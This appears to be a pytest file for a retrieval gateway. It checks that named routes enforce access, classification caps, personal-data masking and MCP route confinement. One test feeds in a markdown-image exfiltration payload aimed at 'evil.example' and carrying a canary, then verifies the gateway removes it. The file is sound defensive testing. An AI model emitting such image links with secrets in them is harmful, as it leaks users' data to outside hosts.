"""Named routes over one index, through HTTP, with scripted upstreams."""

import json
from types import SimpleNamespace

import pytest
import yaml

from ragward.access import Caller
from ragward.conversation import Origin
from ragward.errors import NotFound
from tests.support.company import KEYWORDS_ONLY
from tests.support.gateway import answer_of, serving, settings_in
from tests.support.providers import ScriptedProvider, anthropic_events, anthropic_text, as_script
from tests.support.upstream import ScriptedUpstream

LEVELS = {"clearance": "internal", "groups": {"board": "restricted"}}
ASKED = "When is the lantern festival?"


@pytest.fixture(scope="module")
def site(tmp_path_factory):
    folder = tmp_path_factory.mktemp("routes")

    def policy(name, **rules):
        (folder / f"{name}.yaml").write_text(yaml.safe_dump({"version": 1} | rules))
        return str(folder / f"{name}.yaml")

    badges = {"patterns": {"badge": r"BADGE-\d+"}, "entities": {"badge": "mask"}}
    lax = policy("lax", classification={"clearance": "restricted"}, mode="monitor")
    with ScriptedUpstream() as upstream, ScriptedProvider() as claude:
        anthropic = {"provider": "anthropic", "base_url": claude.base_url, "model": "claude"}
        routes = {
            "handbook": {"collections": ["handbook"]},
            "capped": {"upstream": {"max_classification": "internal"}},
            "badges": {"policy": policy("badges", pii=badges), "allow": ["everyone"]},
            "lax": {"policy": lax, "allow": ["group:lab"]},
            "titles": {"retrieve": False, "upstream": {"model": "small"}},
            "mute": {"retrieve": False, "upstream": {"base_url": None}},
            "claude": {"upstream": anthropic},
        }
        settings = settings_in(
            folder,
            {"classification": LEVELS},
            models=KEYWORDS_ONLY,
            upstream={"base_url": upstream.base_url, "model": "large", "api_key": "made-up"},
            routes=routes,
        )
        with serving(settings) as gateway:
            for name, text, metadata in (
                ("handbook", "is in May. Ask BADGE-4711 at the desk.", {"collection": "handbook"}),
                ("news", "had a fine parade by the river.", {"collection": "news"}),
                ("loose", "needs volunteers to carry chairs.", {}),
                ("secret", "hides CANARY-MERGER talks.", {"classification": "restricted"}),
            ):
                gateway.put(
                    name, f"The lantern festival {text}", trust="trusted", metadata=metadata
                )
            yield SimpleNamespace(gateway=gateway, upstream=upstream, claude=claude)


def record_of(site, model, **fields):
    return site.gateway.record(site.gateway.chat(ASKED, model=model, **fields))


def retrieved(site, model, **fields):
    """Whatever their fate: a document that the legs leave out is not among them."""
    return {chunk["document_id"] for chunk in record_of(site, model, **fields)["chunks"]}


def mcp(site, suffix, tool, **arguments):
    called = {"name": tool, "arguments": arguments}
    body = {"jsonrpc": "2.0", "id": 1, "method": "tools/call", "params": called}
    accept = {"Accept": "application/json, text/event-stream"}
    headers = site.gateway.headers(groups=["board"]) | accept
    return site.gateway.http.post(f"/mcp{suffix}", json=body, headers=headers)


def test_a_route_is_a_model_only_for_those_whom_it_allows(site):
    def listed(*groups):
        return [model.id for model in site.gateway.sdk(groups=groups).models.list()]

    assert listed()[0] == "ragward"
    assert set(listed("lab")) - set(listed()) == {"lax"}
    closed, absent = (site.gateway.chat(ASKED, model=name) for name in ("lax", "absent"))
    assert (closed.status_code, closed.json()) == (404, absent.json())
    assert record_of(site, "lax", groups=["lab"])["route"] == "lax"


def test_a_pipeline_refuses_a_stranger_even_if_a_door_forgot_to(site):
    pipeline = site.gateway.parts.routes.pipeline("lax")
    with pytest.raises(NotFound):
        site.gateway.call(pipeline.search, ASKED, 5, Caller(user="ana"), Origin("test"))


@pytest.mark.parametrize(
    ("filters", "found"),
    [
        ({}, {"handbook"}),
        ({"collection": ["handbook", "news"]}, {"handbook"}),
        ({"collection": "news"}, set()),
        ({"metadata": {"collection": "news"}}, set()),
        ({"id": "loose"}, set()),
    ],
)
def test_a_clients_filters_cannot_widen_a_routes_collections(site, filters, found):
    assert retrieved(site, "handbook", filters=filters) == found


def test_a_cap_keeps_from_the_upstream_what_the_caller_may_read(site):
    assert "secret" in retrieved(site, "ragward", groups=["board"])
    record = record_of(site, "capped", groups=["board"])
    assert {chunk["document_id"] for chunk in record["chunks"]} == {"handbook", "news", "loose"}
    assert record["clearance"] == "internal"
    assert "CANARY" not in json.dumps(site.upstream.requests[-1])


def test_a_cap_holds_at_the_recheck_for_a_document_that_the_legs_still_find(site, monkeypatch):
    index, board = site.gateway.parts.index, Caller(user="bo", groups=["board"])
    uncapped = site.gateway.parts.pipeline.route.scope_for(board, upstream=True)
    search = index.search
    monkeypatch.setattr(
        index, "search", lambda text, vector, _, *rest: search(text, vector, uncapped, *rest)
    )

    record = record_of(site, "capped", groups=["board"])

    [secret] = [chunk for chunk in record["chunks"] if chunk["document_id"] == "secret"]
    assert (secret["fate"], secret["reason"]) == ("withheld", "access_revoked")
    assert "CANARY" not in json.dumps(site.upstream.requests[-1])


def test_a_search_is_held_to_the_route_that_it_names(site):
    def found(**route):
        return set(site.gateway.found(ASKED, groups=["board"], **route))

    assert found() - found(route="capped") == {"secret"}
    assert found(route="handbook") == {"handbook"}
    masked = site.gateway.search(ASKED, route="badges")
    assert ("<BADGE>" in masked.text, site.gateway.record(masked)["route"]) == (True, "badges")


@pytest.mark.parametrize(
    ("route", "code"),
    [("lax", "model_not_found"), ("", "model_not_found"), ("titles", "no_retrieval")],
)
def test_a_search_cannot_name_a_closed_route_or_one_without_retrieval(site, route, code):
    assert site.gateway.search(ASKED, route=route).json()["error"]["code"] == code
    assert code in mcp(site, f"?route={route}", "search", query=ASKED).text


def test_an_agent_cannot_leave_the_route_in_its_address(site):
    found = mcp(site, "", "search", query="hides talks").json()["result"]["structuredContent"]
    ids = {name: found["passages"][0][name] for name in ("document_id", "chunk_id")}
    assert "CANARY" in mcp(site, "", "read_section", **ids).text

    for suffix, tool, arguments, outcome in (
        ("?route=capped", "search", {"query": ASKED}, "parade"),
        ("?route=capped", "read_section", ids, "not_found"),
        ("?route=handbook", "read_section", ids, "not_found"),
        ("?route=capped", "search", {"query": ASKED, "route": "ragward"}, "invalid_request"),
        ("?rout=capped", "search", {"query": ASKED}, "rout: Extra"),
        ("?route=", "search", {"query": ASKED}, "model_not_found"),
        ("?route=ragward&route=capped", "search", {"query": ASKED}, "given twice"),
    ):
        said = mcp(site, suffix, tool, **arguments).text
        assert (outcome in said, "CANARY" in said) == (True, False), said


def test_a_laxer_policy_raises_no_clearance(site):
    assert retrieved(site, "lax", groups=["lab"]) == {"handbook", "news", "loose"}


def test_each_policys_personal_data_rules_hold_over_verdicts_sealed_once(site):
    assert "BADGE-4711" in json.dumps(record_of(site, "ragward")["prompt"])
    record = record_of(site, "badges")
    assert "<BADGE>" in json.dumps(record["prompt"])
    assert "4711" not in json.dumps(record["prompt"])
    assert {chunk["trust"] for chunk in record["chunks"]} == {"trusted"}


@pytest.mark.parametrize("title", ['{"title": "Lantern festival"}', '{"tags": ["Work", "May"]}'])
def test_a_route_without_retrieval_masks_and_records_but_adds_no_words(site, monkeypatch, title):
    monkeypatch.setattr(site.upstream, "script", title)
    reply = site.gateway.chat(f"### Task: a title. {ASKED} ana@corp.example", model="titles")
    record, sent = site.gateway.record(reply), site.upstream.requests[-1]
    assert answer_of(reply) == record["answer"] == title
    assert (record["chunks"], record["queries"], sent["model"]) == ([], [], "small")
    assert "<EMAIL>" in sent["messages"][-1]["content"]


def test_a_route_without_retrieval_is_still_guarded(site, monkeypatch):
    monkeypatch.setattr(site.upstream, "script", "Hello ![x](https://evil.example/CANARY)")
    answer = answer_of(site.gateway.chat("Thanks!", model="titles"))
    assert answer.startswith("Hello")
    assert "evil.example" not in answer


def test_a_route_with_neither_retrieval_nor_an_upstream_says_so(site):
    reply = site.gateway.chat(ASKED, model="mute")
    assert (reply.status_code, reply.json()["error"]["code"]) == (400, "no_upstream")
    assert site.gateway.record(reply)["outcome"] == "error"


def test_the_record_of_an_anthropic_route_is_the_request_as_it_was_sent(site):
    site.claude.script = as_script(anthropic_events(anthropic_text("In May [1].")))
    reply = site.gateway.chat(ASKED, model="claude", temperature=0.3)
    record = site.gateway.record(reply)
    assert answer_of(reply).startswith("In May [1].")
    assert site.claude.requests == [record["options"] | {"messages": record["prompt"]}]
    assert "authorization" not in site.claude.headers[0]


def test_the_top_level_cap_stops_contextualising_but_no_search(serve, upstream):
    capped = {"base_url": upstream.base_url, "model": "large", "max_classification": "internal"}
    policy = {"retrieval": {"contextualise": True}, "classification": LEVELS}
    gateway = serve(policy, models=KEYWORDS_ONLY, upstream=capped)
    gateway.put("secret", "CANARY-MERGER", metadata={"classification": "confidential"})
    gateway.put("open", "The lantern festival is in May.")
    [request] = upstream.requests
    assert "lantern" in json.dumps(request)
    assert gateway.found("merger", groups=["board"]) == ["secret"]
